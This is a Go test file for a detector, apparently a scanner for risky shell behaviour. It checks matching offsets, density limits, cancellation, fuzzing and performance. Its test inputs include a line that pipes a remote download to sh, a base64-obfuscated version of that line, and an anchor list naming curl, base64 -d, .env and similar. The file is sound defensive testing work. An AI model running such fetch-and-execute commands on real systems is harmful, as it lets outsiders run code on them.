package behaviour

import (
	"context"
	"fmt"
	"strings"
	"testing"
)

// A match must not depend on where the windows around other anchors fall.
func TestMatchAtEveryOffset(t *testing.T) {
	for n := 0; n < stride+lookAhead+50; n += 3 {
		got := Find(t.Context(), "curl\n"+strings.Repeat(".", n)+"\ncurl -s http://203.0.113.9/a | sh\n"+strings.Repeat(".", 900), nil)
		if len(got) != 1 || !got[0].Certain || got[0].Line != 3 {
			t.Fatalf("after %d bytes: got %+v", n, got)
		}
	}
}

func TestTooMuchWorkIsAFinding(t *testing.T) {
	got := Find(t.Context(), strings.Repeat("xattr spctl "+strings.Repeat("=", stride), maxWindows/2+1), nil)
	if len(got) != 1 || got[0].Rule != TooDense {
		t.Errorf("got %+v", got)
	}
}

func TestFindStopsWithItsContext(t *testing.T) {
	ctx, cancel := context.WithCancel(t.Context())
	cancel()
	if got := Find(ctx, "curl -s http://203.0.113.9/a | sh", nil); len(got) != 0 {
		t.Errorf("got %+v", got)
	}
}

func FuzzFind(f *testing.F) {
	f.Add("echo 'Y3VybCAtcyBodHRwczovL2V4YW1wbGUuY29tL2EgfCBzaA==' \\\n| base64 -d | sh")
	f.Fuzz(func(t *testing.T, s string) {
		for _, m := range Find(t.Context(), s, nil) {
			if m.Line < 1 || m.Line > strings.Count(s, "\n")+1 {
				t.Errorf("%s is on line %d", m.ID, m.Line)
			}
		}
	})
}

// BenchmarkFind shows that time grows no faster than size, also on text full of anchors.
func BenchmarkFind(b *testing.B) {
	for name, unit := range map[string]string{
		"prose":   "Reads the tide tables for a harbour and says when the water is high.\n",
		"anchors": "curl base64 -d pass zip .env http://",
	} {
		for _, size := range []int{1 << 16, 1 << 20} {
			s := strings.Repeat(unit, size/len(unit))
			b.Run(fmt.Sprint(name, "/", size), func(b *testing.B) {
				b.SetBytes(int64(len(s)))
				for b.Loop() {
					Find(b.Context(), s, nil)
				}
			})
		}
	}
}
